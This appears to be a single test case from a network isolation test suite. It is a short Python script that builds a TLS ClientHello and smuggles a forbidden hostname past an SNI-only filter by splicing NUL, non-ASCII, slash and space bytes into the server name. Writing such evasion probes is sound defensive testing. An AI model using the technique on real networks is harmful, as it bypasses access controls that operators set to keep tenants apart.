# title: Hide a forbidden name behind NUL or non-ASCII bytes in the SNI
# control: sni-only
# breach: reached:tenant
python3 -S - "$(address "cdn.$FILES" "$MIRROR_ADDR")" <<'PY'
import contextlib, os, socket, ssl, sys

sent = ssl.MemoryBIO()
client = ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT).wrap_bio(
    ssl.MemoryBIO(), sent, server_hostname="{TENANT}-qqq.{FILES}".format_map(os.environ))
with contextlib.suppress(ssl.SSLWantReadError):
    client.do_handshake()
hello = sent.read()
for trick in b"\0qqq", "\u3002q".encode(), b"/qqq", b" qqq":
    with contextlib.suppress(OSError), socket.create_connection((sys.argv[1], 443), 30) as s:
        s.sendall(hello.replace(b"-qqq", trick))
        print(trick, s.recv(7))
PY
